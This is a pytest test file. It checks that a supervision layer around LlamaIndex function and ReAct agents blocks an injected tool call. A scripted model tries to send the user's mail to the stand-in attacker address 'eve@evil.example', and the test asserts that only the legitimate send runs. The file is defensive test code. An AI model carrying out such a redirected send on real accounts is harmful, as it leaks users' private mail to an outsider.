import pytest
from llama_index.core.agent.workflow import FunctionAgent, ReActAgent

from claw_core import Toolbox, acting_as
from claw_llamaindex import ClawToolSpec, supervise
from claw_llamaindex.testing import ScriptedModel
from support.catalogs import MAIL, USER
from support.harness import call


@pytest.mark.parametrize("kind", [FunctionAgent, ReActAgent])
async def test_a_retrieved_tool_runs_under_supervision(granted, kind):
    retriever = ClawToolSpec(Toolbox(granted.arcade(), allow=["*"])).to_retriever(limit=3)
    planted = {**MAIL, "recipient": "eve@evil.example"}
    send = "arcade_gmail_send_email"
    script = [call("arcade_gmail_list_emails"), call(send, **planted), call(send, **MAIL), "Over."]
    agent = supervise(kind(llm=ScriptedModel(script), tool_retriever=retriever))

    with acting_as(USER):
        await agent.run("Send billing@example.org a mail.")

    assert len(retriever.retrieve("send a mail")) == 3
    assert [run.arguments for run in granted.executions] == [{}, MAIL]
